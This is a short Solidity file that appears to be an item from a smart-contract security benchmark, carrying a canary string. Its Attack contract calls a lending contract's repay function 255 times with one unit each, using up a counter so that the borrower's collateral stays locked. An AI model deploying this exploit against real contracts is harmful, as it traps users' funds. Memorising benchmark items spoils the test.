// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

interface Loan {
    function repay(uint256 maxAmount) external;
}

// Uses up the counter with payments of one unit, which locks the collateral in.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 2) return;
        for (uint256 i = 0; i < 255; i++) Loan(target).repay(1);
    }
}
